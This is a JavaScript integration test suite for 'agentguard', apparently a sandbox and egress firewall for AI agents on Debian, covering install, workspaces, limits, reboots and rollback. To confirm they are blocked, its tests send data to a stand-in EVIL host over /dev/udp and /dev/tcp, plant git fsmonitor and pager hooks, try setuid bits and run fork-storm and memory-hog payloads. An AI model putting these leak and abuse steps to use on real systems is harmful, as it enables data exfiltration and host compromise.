// One guest goes through these in order: each starts from what the one before left.

import { EVIL } from '../testbed/addresses.js';
import { FORK_STORM, MEMORY_HOG } from '../testbed/hogs.js';
import { quote } from '../testbed/shell.js';
import {
  CURL,
  HOLDERS,
  hostIsClean,
  INSTALL,
  isUpBeforeNetwork,
  lookupsAreJudged,
  nothingStartsLater,
  property,
  recordCleanHost,
  requestsAreJudged,
  ufwIsOn,
  unitsAreHealthy,
  verifies,
} from './checks.js';

const POLICY = '/etc/agentguard/policy.yaml';
const KEPT = '/var/lib/agentguard-kept';
const NOTIFIED = '/var/log/agentguard/notified';
const RELAY = 'agentguard-relay@default';
const DAEMON = 'agentguard-keeper';
const GUARDS = 'agentguard-firewall.service agentguard-keeper.service';
const TABLE_IS_LOADED = 'nft list table inet agentguard_egress >/dev/null 2>&1';
const OWNED_IS_LOADED = 'nft list table inet agentguard_twin >/dev/null';
const RUN_REMAINS = `{ getent passwd; getent group; nft list tables
  ls /home /sys/fs/cgroup/agentguard /var/lib/agentguard/profiles; } 2>/dev/null | grep 'run[-_]'`;

async function install(t, vm) {
  t.exits(await vm.asOperator(INSTALL), 0, 'an ordinary sudoer installs, and its verify passes');
  await vm.must('test -x /usr/local/bin/sandbox-exec');
}

/** Starts a sender that outlasts the call, and gives a function that waits for it to send five more rounds. */
async function startSender(vm, word, wrapper = '') {
  await vm.must(`: >rounds; setsid ${wrapper} /opt/vm/sender.sh ${EVIL.v4} ${word} >>rounds & echo $! >pid`, 'op');
  return async () => {
    const size = Number(await vm.must('stat -c %s rounds', 'op'));
    const { code } = await vm.eventually(`(($(stat -c %s rounds) > ${size + 5}))`, 'op');
    if (code !== 0) throw new Error(`the sender ${word} is not running`);
  };
}

const stopSender = (vm) => vm.must('kill -KILL "$(cat /home/op/pid)"');

/** Starts an agent that waits in a workspace. Gives the function that lets it finish, and checks that it went on. */
async function startAgent(vm, directory, word) {
  const job = `touch ready; until [ -e go ]; do echo ${word}-leak >/dev/udp/${EVIL.v4}/7000; sleep 0.2; done 2>/dev/null
    ${CURL} good.test/${word} >late; exit 7`;
  const launch = `sandbox-exec bash -c ${quote(job)}; echo $? >code`;
  await vm.must(`cd ${directory}; setsid -f bash -c ${quote(launch)} >/dev/null 2>&1`, 'op');
  await waitFor(vm, `test -e ${directory}/ready`, 'op');
  return async (t) => {
    await vm.must(`touch ${directory}/go`, 'op');
    await waitFor(vm, `test -s ${directory}/code`, 'op');
    t.same(await vm.must(`cd ${directory}; cat code late`, 'op'), '7\nhello', 'the running agent finishes its work');
    t.same(await vm.arrivals(word), [`http good.test/${word}`], 'and only its allowed request has arrived');
    const exits = `agentguard logs --launches --json | grep '"exit"' | grep -c '"code":7[,}]' | grep -x 1`;
    t.exits(await vm.eventually(exits), 0, 'its exit is logged once');
  };
}

async function waitFor(vm, script, user) {
  if ((await vm.eventually(script, user)).code !== 0) throw new Error(`never came true: ${script}`);
}

async function comesBack(t, vm, unit, command) {
  const pid = await vm.must(property(unit, 'MainPID'));
  await vm.must(`systemctl ${command} ${unit}`);
  const isBack = `${property(unit, 'MainPID')} | grep -vxE '0|${pid}'`;
  t.exits(await vm.eventually(isBack), 0, `${unit} comes back after: systemctl ${command}`);
}

async function memoryIsLimited(t, vm) {
  const { code, stderr } = await vm.inSandbox(MEMORY_HOG);
  t.ok(
    code === 137 && /memory limit of 200 MiB/.test(stderr),
    'a hog is stopped, and the operator is told',
    `${code} ${stderr}`,
  );
  t.exits(await vm.asOperator(MEMORY_HOG), 0, "the operator's own is fed");
}

export const chapters = {
  async 'A Debian server with no agentguard'(t, vm) {
    await ufwIsOn(t, vm);
    t.exits(await vm.run("grep '^hosts:.* resolve ' /etc/nsswitch.conf"), 0, 'lookups go through systemd-resolved');
    await (await startSender(vm, 'open-sender'))();
    await stopSender(vm);
    t.same(await vm.arrivals('open-sender'), ['http evil.test/open-sender', 'udp open-sender'], 'a sender delivers');
    const linger = 'loginctl enable-linger op && loginctl disable-linger op';
    t.exits(await vm.asOperator(linger), 0, 'a user may linger');
    t.exits(await vm.asOperator("echo '@daily true' | crontab - && crontab -r"), 0, 'a user may have a crontab');
    await recordCleanHost(vm);
  },

  async Install(t, vm) {
    await install(t, vm);
    await unitsAreHealthy(t, vm);
    await requestsAreJudged(t, vm, 'installed');
    await lookupsAreJudged(t, vm, 'installed');
    await nothingStartsLater(t, vm);
    t.exits(await vm.asOperator('grep -q evil.test /var/log/agentguard/decisions.jsonl'), 0, 'denials are logged');
    console.log(await vm.must(`systemd-analyze security ${GUARDS} ${RELAY} | grep 'Overall exposure'`));
  },

  async 'A mounted workspace'(t, vm) {
    await vm.must('git init -q project; echo mine >project/file; chmod 600 project/file', 'op');
    await vm.must('agentguard workspace add project', 'op');
    const inProject = (script) => vm.asOperator(`cd project; sandbox-exec bash -ec ${quote(script)}`);
    const work = `sed -i s/mine/ours/ file; mkdir made; cp /bin/true made/program
      git remote add origin https://good.test/app.git; git config core.fsmonitor planted; git config core.fsmonitor`;
    t.exits(await inProject(work), 0, 'the agent edits a private file, and configures git');
    t.same(await vm.must('cat project/file', 'op'), 'ours', 'the edit is there');
    const foreign = "find project ! '(' -user op -group op ')'; getfacl -R --skip-base . project";
    t.same(await vm.must(foreign, 'op'), '', "every file is the operator's, and none has an ACL");
    const setting = async (key) => (await vm.asOperator(`git -C project config ${key}`)).stdout;
    t.same(await setting('remote.origin.url'), 'https://good.test/app.git\n', 'the new remote comes back');
    t.same(await setting('core.fsmonitor'), '', 'core.fsmonitor does not');
    t.exits(await inProject('chmod u+s made/program'), 1, 'the setuid bit is refused');
    const { stdout } = await inProject('/opt/vm/openat2.pl made/empty');
    t.same(stdout, '6755 755\n', "on ext4, openat2's setuid file loses the bits as it is given room");
    await inProject('git init -q clone; git -C clone config core.pager planted');
    const isDisarmed = 'grep pager project/clone/.git/config.agent && ! grep pager project/clone/.git/config';
    t.exits(await vm.eventually(isDisarmed, 'op'), 0, 'a repository that the agent made is disarmed');
    t.same(await vm.must('find project -perm /6000', 'op'), '', 'no setuid file is left');
  },

  async 'File systems that are mounted after the daemon has started'(t, vm) {
    await vm.must(`mkdir /srv/{disk,memory}; truncate -s 16M /srv/image; mkfs.ext4 -q /srv/image
      mount -o loop /srv/image /srv/disk; mount -t tmpfs -o mode=755 tmpfs /srv/memory
      install -d -o op -g op /srv/{disk,memory}/work`);
    const here = await vm.asOperator("cd /srv/disk/work; sandbox-exec --here sh -c 'echo made >file'");
    t.exits(here, 0, 'sandbox-exec --here writes on ext4');
    t.same(await vm.must('stat -c %U:%G /srv/disk/work/file'), 'op:op', "the file is the operator's");
    t.exits(await vm.inSandbox('touch /srv/disk/work/file'), 1, 'the next launch cannot write there');

    // tmpfs can be ID-mapped from Linux 6.3 on.
    const refused = await vm.asOperator('cd /srv/memory/work; sandbox-exec --here true');
    const isExplained = refused.code === 125 && /no ID-mapped mounts/.test(refused.stderr);
    t.ok(isExplained, 'on tmpfs it is refused, with the reason', `${refused.code} ${refused.stderr}`);
    const add = 'agentguard workspace add /srv/memory/work 2>&1 | grep "granted by ACLs"';
    t.exits(await vm.asOperator(add), 0, 'and workspace add falls back on ACLs');
    const made = await vm.must('cd /srv/memory/work; sandbox-exec /opt/vm/openat2.pl empty; stat -c %U empty', 'op');
    t.same(made, '6755 755\nai-sandbox', "there openat2's file loses the bits too, and is not the operator's");
    await vm.must('agentguard workspace remove /srv/memory/work', 'op');

    t.exits(await vm.eventually('umount /srv/disk'), 0, 'the disk can be unmounted');
    t.exits(await vm.eventually('! losetup --all | grep .'), 0, "and the daemon's namespace lets go of it");
    await vm.must('umount /srv/memory; rm -r /srv/*');
  },

  async 'Killed services'(t, vm) {
    const finishAgent = await startAgent(vm, 'project', 'through-kills');
    const held = () => vm.run(HOLDERS).then(({ stdout }) => stdout);
    const before = await vm.must(HOLDERS);
    for (const command of ['kill --kill-whom=main --signal=KILL', 'kill', 'kill --signal=KILL', 'restart']) {
      await comesBack(t, vm, DAEMON, command);
      t.exits(await vm.eventually('sandbox-exec true', 'op'), 0, 'it admits a launch');
      t.same(await held(), `${before}\n`, 'the same nft -i holds the owned table');
    }
    await vm.must(`systemctl stop ${DAEMON}`);
    t.exits(await vm.run(OWNED_IS_LOADED), 0, 'with the daemon stopped, the owned table stays');
    t.exits(await vm.inSandbox('true'), 125, 'and a new launch is refused');
    await vm.must(`systemctl start ${DAEMON}`);
    await comesBack(t, vm, RELAY, 'kill --signal=KILL');
    t.exits(await vm.eventually(`sandbox-exec ${CURL} good.test`, 'op'), 0, 'the sandbox gets out again');
    await finishAgent(t);
    await vm.must('agentguard workspace remove project; rm -rf project', 'op');
  },

  async 'A policy edited by hand'(t, vm) {
    t.exits(await vm.inSandbox(`${CURL} other.test`), 22, 'a name is denied before');
    await vm.must(`echo '{ version: 1, allow: [good.test, other.test], hostPorts: [8123] }' >${POLICY}`);
    t.exits(await vm.eventually(`sandbox-exec ${CURL} other.test`, 'op'), 0, 'and allowed after');
    for (const source of ['nft list table inet agentguard_egress', 'cat /etc/nftables.d/99-agentguard-egress.nft'])
      t.exits(await vm.eventually(`${source} | grep 'dport 8123'`), 0, `a new host port shows in: ${source}`);
  },

  async "The daemon's upkeep, inside its hardened unit"(t, vm) {
    const roots = '/etc/ssl/certs/ca-certificates.crt';
    await vm.must(`cp ${roots} /var/lib/vm/roots; openssl req -x509 -newkey ed25519 -nodes -subj /CN=new \\
      -keyout /dev/null -out /var/lib/vm/root.pem; cat /var/lib/vm/root.pem >>${roots}`);
    const isTrusted = 'grep -qF "$(sed -n 3p /var/lib/vm/root.pem)" /etc/agentguard/trust-bundle.pem';
    t.exits(await vm.eventually(isTrusted), 0, "it passes on a new root of the host's");
    await vm.must(`cat /var/lib/vm/roots >${roots}`);
    t.exits(await vm.eventually(`! ${isTrusted}`), 0, 'and takes it away again');
    await vm.inSandbox(`: </dev/tcp/${EVIL.v4}/4242`);
    t.exits(
      await vm.eventually('grep -q 4242 /var/log/agentguard/refusals.jsonl'),
      0,
      "it reports the kernel's refusals",
    );
  },

  async "The relay's own programs, inside its hardened unit"(t, vm) {
    const notify = `[/bin/sh, -c, "echo $AGENTGUARD_ID >${NOTIFIED}"]`;
    const policy = `{ version: 1, allow: [good.test], ask: [other.test], approvals: { notify: ${notify} }, logTo: journald }`;
    await vm.must(`echo '${policy}' | agentguard policy apply -`);
    await vm.must(`setsid -f sandbox-exec curl -m 120 other.test/held </dev/null >/dev/null 2>&1`, 'op');
    t.exits(await vm.eventually(`test -s ${NOTIFIED}`), 0, 'the notify command runs');
    t.same(await vm.arrivals('/held'), [], 'the request is held');
    await vm.must(`agentguard approvals approve "$(cat ${NOTIFIED})"; rm ${NOTIFIED}`);
    t.exits(await vm.eventually('grep -q /held /var/lib/vm/arrivals'), 0, 'and arrives once it is approved');
    t.exits(await vm.eventually(`journalctl -t agentguard -o cat | grep '"approved"'`), 0, 'journald has the decision');
  },

  async 'A second profile, and a run'(t, vm) {
    t.exits(await vm.asOperator('agentguard profile add second --allow other.test'), 0, 'a profile is added');
    const both = (word) => `sh -c '${CURL} good.test/${word}; ${CURL} other.test/${word}'`;
    await vm.asOperator(`sandbox-exec --profile second ${both('by-second')}`);
    t.same(await vm.arrivals('by-second'), ['http other.test/by-second'], 'it reaches its own host alone');
    await vm.must('mkdir job', 'op');
    await vm.asOperator(`cd job; agentguard run --allow-domains good.test -- ${both('by-run')}`);
    t.same(await vm.arrivals('by-run'), ['http good.test/by-run'], 'so does a run');
    const hog = await vm.asOperator(`cd job; agentguard run --memory-limit 200m -- bash -c ${quote(MEMORY_HOG)}`);
    t.exits(hog, 137, "a run's memory is limited");
    t.exits(await vm.run(RUN_REMAINS), 1, 'and nothing of it is left');
    await vm.must('rmdir job', 'op');
  },

  async 'A killed run, which the daemon clears'(t, vm) {
    // As where /home is a partition of its own, a kept home has to be copied.
    const places = `/srv/memory ${KEPT}`;
    await vm.must(`for place in ${places}; do mkdir $place; mount -t tmpfs -o mode=755 tmpfs $place; done`);
    for (const [job, how] of [
      ['/home/op/job', 'a mount'],
      ['/srv/memory/job', 'ACLs'],
    ]) {
      await vm.must(`install -d -o op -g op -m 2755 ${job}`);
      const work = 'mkdir ~/shared made; chmod g+s ~/shared; touch made/file; sleep 600';
      const run = `agentguard run --keep --memory-limit 200m -- sh -c '${work}'`;
      await vm.must(`cd ${job}; setsid -f ${run} >/dev/null 2>&1`, 'op');
      await waitFor(vm, `test -e ${job}/made/file`);
      t.exits(await vm.run(RUN_REMAINS), 0, `a run has its directory by ${how}`);
      await vm.must(`kill -KILL "$(grep -oP '"supervisor": "\\K\\d+' /var/lib/agentguard/profiles/run-*/run.json)"`);
      t.exits(await vm.eventually(`! ${RUN_REMAINS}`), 0, 'its account, tables, cgroup and home go');
      t.exits(await vm.run("pgrep --full '^sleep 600'"), 1, 'its command has ended');
      const left = `find ${job} -printf '%u %M\\n' | cut -c 1-4,10; getfacl -R --skip-base ${job}`;
      t.same(await vm.must(left), 'op ds\nop ds\nop --', "its files are the operator's, with their modes and no ACL");
    }
    // Only the run with ACLs could set that bit.
    const kept = await vm.must(`stat -c %A ${KEPT}/*/shared | cut -c 7 | sort`);
    t.same(kept, 's\nx', 'both homes are kept, one with its setgid directory');
    await vm.must(`umount ${places}; rm -r ${places} /home/op/job`);
  },

  async 'Limits, on cgroup v2'(t, vm) {
    const group = '/sys/fs/cgroup/agentguard/default';
    const limit = async (limits, isInForce) => {
      await vm.must(`echo '{ version: 1, allow: [good.test], limits: { ${limits} } }' >${POLICY}`);
      t.exits(await vm.eventually(isInForce), 0, `the daemon puts in force: ${limits}`);
    };
    const stored = (pattern) => `grep -q '${pattern}' /var/lib/agentguard/profiles/default/limits`;
    const says = (what, { code, stderr }, wanted, text) =>
      t.ok(code === wanted && text.test(stderr), what, `${code} ${stderr}`);
    t.same(await vm.must('stat -f -c %T /sys/fs/cgroup'), 'cgroup2fs', 'the guest has cgroup v2');
    t.exits(await vm.inSandbox(MEMORY_HOG), 0, 'with no limit a hog is fed');
    await limit('time: 3s', stored(' 3 0$'));
    says('a command ends when its time is up', await vm.inSandbox('sleep 100'), 124, /time limit of 3 s/);
    await limit('memory: 200m, cpus: 1.5, processes: 40', stored(' 40 0 0$'));
    await vm.must('systemctl daemon-reload');
    await memoryIsLimited(t, vm);
    const storm = await vm.inSandbox(FORK_STORM);
    says('a fork storm is stopped', storm, 2, /limit of 40 processes/);
    t.ok(storm.stdout.trim().split('\n').length < 40, 'short of the limit', storm.stdout);
    t.same(
      await vm.must(`cat ${group}/cpu.max ${group}/memory.swap.max`),
      '150000 100000\n0',
      'CPU and swap are capped',
    );
    t.exits(await vm.inSandbox('grep -x 0::/agentguard/default /proc/self/cgroup'), 0, 'a command is in that cgroup');
    for (const struck of ['time', 'memory', 'processes'])
      t.exits(
        await vm.eventually(`agentguard logs --launches | grep ' op .*limit of ${struck}'`, 'op'),
        0,
        `the log names ${struck}`,
      );
  },

  async 'A restart of nftables.service'(t, vm) {
    const keepsSending = await startSender(vm, 'shut-sender', 'sandbox-exec');
    await keepsSending();
    for (const round of [1, 2, 3]) {
      await vm.must('systemctl restart nftables');
      t.exits(await vm.eventually(TABLE_IS_LOADED), 0, `the table comes back (${round})`);
      await keepsSending();
    }
    await stopSender(vm);
    t.same(await vm.arrivals('shut-sender'), [], 'a running sender delivers nothing');
    await vm.must('systemctl restart ufw');
    await ufwIsOn(t, vm);
    await requestsAreJudged(t, vm, 'flushed');
  },

  async 'A restart of systemd-resolved'(t, vm) {
    await vm.must('systemctl restart systemd-resolved');
    await lookupsAreJudged(t, vm, 'restarted');
    await verifies(t, vm);
  },

  async 'A reboot'(t, vm) {
    // nftables.service flushes as it stops, and this agent is slow to end.
    const lingering = '--uid=op --property KillSignal=SIGCONT --property TimeoutStopSec=10';
    await (await startSender(vm, 'late-sender', `sudo systemd-run ${lingering} --pipe sandbox-exec`))();
    await vm.reboot();
    t.same(await vm.arrivals('late-sender'), [], 'a sender that runs through the shutdown delivers nothing');
    await unitsAreHealthy(t, vm);
    await ufwIsOn(t, vm);
    await isUpBeforeNetwork(t, vm);
    t.exits(await vm.eventually('sandbox-exec true', 'op'), 0, 'the wrapper starts');
    t.exits(await vm.eventually('sandbox-exec --profile second true', 'op'), 0, 'in the second profile too');
    await memoryIsLimited(t, vm);
    const isLate = `agentguard logs --launches | grep "exit *$(agentguard logs --launches | awk '/late-sender/ { print $4 }')"`;
    t.exits(await vm.asOperator(isLate), 0, 'the launch that the reboot ended has its exit in the log');
    await requestsAreJudged(t, vm, 'rebooted');
    await lookupsAreJudged(t, vm, 'rebooted');
    await verifies(t, vm);
    const { steps } = JSON.parse(await vm.must(`${INSTALL} --dry-run --json`, 'op'));
    t.same(
      steps.flatMap(({ actions }) => actions),
      [],
      'a second install would change nothing',
    );
  },

  async 'Units that would not start at boot'(t, vm) {
    await vm.must(`systemctl disable ${GUARDS} ${RELAY}`);
    const verify = await vm.asOperator('agentguard verify --json');
    const { status, detail } = JSON.parse(verify.stdout).probes.find(({ code }) => code === 'boot');
    t.same(
      [verify.code, status, detail.match(/not enabled/g)?.length],
      [1, 'fail', 3],
      'the boot probe names all three',
    );
    await install(t, vm);
    t.same(await vm.must(`systemctl is-enabled ${GUARDS} ${RELAY}`), 'enabled\nenabled\nenabled', 'which enables them');
  },

  async Rollback(t, vm) {
    await vm.must(HOLDERS);
    t.exits(await vm.asOperator('agentguard rollback --purge'), 0, 'rollback --purge succeeds');
    await hostIsClean(t, vm);
    await ufwIsOn(t, vm);
  },

  async 'An upgrade from the first release'(t, vm) {
    await vm.must(`${INSTALL.replace('package', 'released')}; mkdir project; agentguard workspace add project`, 'op');
    const finishAgent = await startAgent(vm, 'project', 'through-upgrade');
    await install(t, vm);
    t.exits(await vm.run(OWNED_IS_LOADED), 0, 'the owned table is loaded');
    t.same(await vm.must(`${HOLDERS} --count`), '1', 'one nft -i runs');
    const earlier = "pgrep --list-full --full '[n]ft monitor|templates/[k]eeper|templates/[r]egistrar'";
    t.exits(await vm.run(earlier), 1, "nothing of the release's service runs on");
    await finishAgent(t);
    await vm.must('agentguard workspace add project; cd project; sandbox-exec touch mounted', 'op');
    t.same(await vm.must('find project ! -user op', 'op'), '', 'workspace add makes its workspace a mount');
    t.exits(await vm.asOperator('/usr/local/lib/agentguard/rollback --purge'), 0, 'the standalone rollback succeeds');
    await vm.must('rm -r project', 'op');
    await hostIsClean(t, vm);
  },

  async 'Install where user namespaces are forbidden'(t, vm) {
    await vm.must('sysctl user.max_user_namespaces=0');
    t.exits(await vm.asOperator('unshare --user true'), 1, 'no user namespace can be made');
    await install(t, vm);
    await requestsAreJudged(t, vm, 'viewless');
    await lookupsAreJudged(t, vm, 'viewless');
    await nothingStartsLater(t, vm);
    t.exits(await vm.inSandbox('setsid -f sleep 600'), 0, 'a launch leaves a process behind');
    t.exits(await vm.eventually('! pgrep --uid ai-sandbox >/dev/null'), 0, 'the daemon ends it');
  },

  async 'A boot that loads no table'(t, vm) {
    // `systemctl mask` will not replace a file in /etc/systemd/system. This directory is read before it.
    const masks = '/etc/systemd/system.control';
    await vm.must(`mkdir ${masks}; for unit in ${GUARDS}; do ln -s /dev/null ${masks}/$unit; done`);
    await vm.reboot();
    t.exits(await vm.run(TABLE_IS_LOADED), 1, 'with the boot unit and the daemon masked there is no table');
    t.exits(await vm.inSandbox(`${CURL} --noproxy '*' evil.test/unguarded`), 125, 'the wrapper refuses');
    t.same(await vm.arrivals('unguarded'), [], 'nothing arrives');
    await vm.must(`rm -r ${masks}; systemctl daemon-reload; systemctl start ${GUARDS}`);
    t.exits(await vm.eventually('sandbox-exec true', 'op'), 0, 'once they run, the wrapper starts');
  },

  async 'The standalone rollback'(t, vm) {
    await vm.must(HOLDERS);
    t.exits(await vm.asOperator('/usr/local/lib/agentguard/rollback --purge'), 0, 'rollback --purge succeeds');
    await hostIsClean(t, vm);
    await ufwIsOn(t, vm);
  },
};
